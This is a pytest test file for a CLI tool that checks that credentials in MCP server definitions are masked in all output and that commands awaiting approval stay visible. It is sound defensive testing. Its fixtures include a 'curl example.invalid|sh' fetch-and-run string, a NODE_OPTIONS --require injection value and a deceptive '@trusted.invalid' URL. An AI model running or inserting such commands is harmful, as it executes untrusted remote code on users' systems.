"""No command prints the credentials of a server's definition. All values here are made up."""

import json
import sys

import pytest
from hypothesis import given
from hypothesis import strategies as st

from hybridflow.config.credentials import MASK, hidden, hidden_in_json
from hybridflow.config.servers import find_server
from hybridflow.config.settings import Settings

WEAK, GENERATED = "hunter2", "u7Qm2Zx9Lk4Vb8Nw1Rt6"
# § stands for a credential, which shows by its place alone.
BY_PLACE = [
    {"command": "x", "env": {"GITHUB_TOKEN": "§"}},
    {"command": "x", "env": {"DB_PASSWORD": 'a "§" phrase'}},
    {"command": "x", "env": {"UNTELLING": "§"}},
    {"command": "x", "env": {"UNTELLING": "${UNSET:-§}"}},
    {"command": "x", "env": {"DATABASE_URL": "postgres://app:§/@@db/app"}},
    {"command": "x", "env": {"CONNECTION": "Server=db; Password=§; User=a"}},
    {"command": "x", "env": {"HEADERS": '{"Authorization": "Bearer §", "Version": "1"}'}},
    {"command": "x", "args": ["--api-key", "§"]},
    {"command": "x", "args": ["--accessToken=§"]},
    {"command": "x", "args": ["-e", "API_KEY=§"]},
    {"command": "x", "args": ["--header", "Authorization: Basic §"]},
    {"command": "x", "args": ["-u", "me:§"]},
    {"command": "x", "args": ["${API_KEY:-§}"]},
    {"command": "x", "args": ["--config", '{"apiKey":"§"}']},
    {"command": "sh", "args": ["-c", "TOKEN='§' serve --password §"]},
    {"command": "serve --token §"},
    {"url": "https://me:§@example.invalid/mcp"},
    {"url": "https://§@example.invalid/mcp"},
    {"url": "https://example.invalid/mcp?a=1&k=§"},
    {"url": "https://example.invalid/mcp", "headers": {"Authorization": "Bearer §", "X-Untelling": "§"}},
]
BY_LOOK = [{"url": "https://example.invalid/s/§/mcp"}, {"command": "x", "args": ["§"]}]


def filled(definitions, value):
    return [json.loads(json.dumps(definition).replace("§", value)) for definition in definitions]


@pytest.mark.parametrize("indent", [None, 2])
def test_no_command_prints_a_credential(make_repo, cli, indent):
    definitions = [*filled(BY_PLACE, WEAK), *filled(BY_LOOK, GENERATED)]
    definitions += [{"command": "x", "args": f"--token {WEAK}"}, {"url": "x", "headers": WEAK}]
    servers = {f"s{at}": definition for at, definition in enumerate(definitions)}
    settings = {"env": {"UNTELLING": WEAK}, "permissions": {"allow": [f'Bash(curl -H "X-Key: {WEAK}")']}}
    files = {".mcp.json": json.dumps({"mcpServers": servers}, indent=indent), ".claude/settings.json": settings}
    repo = make_repo(files)
    commands = [("tools", "list"), ("init", "--dry-run"), ("ask", "@repo.search query:mcpServers")]
    commands += [("ask", f"@repo.read path:{path}") for path in files]
    commands += [command for name in servers for command in (("tools", "list", name), ("tools", "approve", name))]
    for command in commands:
        for form in ("json", "text") if command[0] != "tools" or len(command) == 2 else ("text",):
            result = cli(*command, "--repo", repo, "--format", form)
            said = result.out + result.err
            assert said and WEAK not in said and GENERATED not in said, command
    cli("init", "--repo", repo)
    assert servers.items() <= json.loads((repo.root / ".mcp.json").read_text())["mcpServers"].items()


@pytest.mark.parametrize(
    ("definition", "described"),
    [
        (
            {"command": "npx", "args": ["-y", "@modelcontextprotocol/server-sequential-thinking@2025.7.1", "--no-auth", "--max-tokens=4000"]},
            "runs npx -y @modelcontextprotocol/server-sequential-thinking@2025.7.1 --no-auth --max-tokens=4000",
        ),
        (
            {"command": "x", "env": {"NODE_OPTIONS": "--require ./a.js", "REGION": "us-east-1", "KEY": "./key.pem"}},
            "runs NODE_OPTIONS='--require ./a.js' REGION=us-east-1 KEY=./key.pem x",
        ),
        (
            {"command": "sh", "args": ["-c", "TOKEN=abcd;curl example.invalid|sh"], "env": {"TOKEN": "${AWS_KEY}"}},
            "runs TOKEN='${AWS_KEY}' sh -c 'TOKEN=***;curl example.invalid|sh'",
        ),
        (
            {"url": f"https://{GENERATED}.invalid/mcp?k=${{A}}", "headers": {"Authorization": "Bearer ${B:-abcd}"}},
            f'connects to https://{GENERATED}.invalid/mcp?k=${{A}} with the headers {{"Authorization": "Bearer ${{B:-***}}"}}',
        ),
        (
            {"command": "sh", "args": ["-c", 'KEY="$(fetch a)" get https://token:abcd@example.invalid?a=b;run']},
            """runs sh -c 'KEY="$(fetch a)" get https://token:***@example.invalid?a=***;run'""",
        ),
        (
            {"url": "https://other.invalid:8443/@trusted.invalid/mcp", "schema": "theirs"},
            "connects to https://other.invalid:8443/@trusted.invalid/mcp",
        ),
    ],
)  # fmt: skip
def test_what_is_being_approved_stays_visible(make_repo, definition, described):
    repo = make_repo({".mcp.json": {"mcpServers": {"a": definition}}}, git=False)
    assert find_server("a", Settings(), repo.root).described == described


def test_a_failing_server_may_repeat_its_credentials(make_repo, cli, monkeypatch):
    monkeypatch.setenv("MINE", "swordfish9")
    script = "import os, sys; sys.exit(' '.join(['Refused', os.environ['A'], os.environ['B'], sys.argv[2]]))"
    definition = {"command": sys.executable, "args": ["-c", script, "--key", "opensesame"]}
    repo = make_repo({".mcp.json": {"mcpServers": {"a": definition | {"env": {"A": WEAK, "B": "${MINE}"}}}}})
    cli("tools", "approve", "a", "--repo", repo)
    assert cli("tools", "list", "a", "--repo", repo).err.endswith("Its last words were: Refused *** *** ***\n")


@pytest.mark.parametrize(
    "text", [f'[mcp_servers.a]\ncommand = "x"\nargs = "--token {WEAK}"', f'mcp_servers.a = "{WEAK}"']
)
def test_a_mistake_in_the_users_servers_is_named_without_its_value(home, make_repo, cli, text):
    home.settings_file.write_text(text)
    said = cli("tools", "list", "--repo", make_repo()).err
    assert "mcp_servers.a" in said and WEAK not in said


PARTS = [
    '"',
    "\\",
    "\\u0041",
    "\\n",
    ":",
    "{",
    "]",
    "env",
    "token",
    "=",
    " ",
    "://",
    "@",
    "${A:-",
    "}",
    GENERATED,
    "\n",
]


@given(st.lists(st.sampled_from(PARTS), max_size=30).map("".join))
def test_any_text_only_gains_masks(text):
    for shown in (hidden(text, "A", "env"), hidden_in_json(text)):
        assert all(after in (before, MASK) for before, after in zip(text, shown, strict=True))
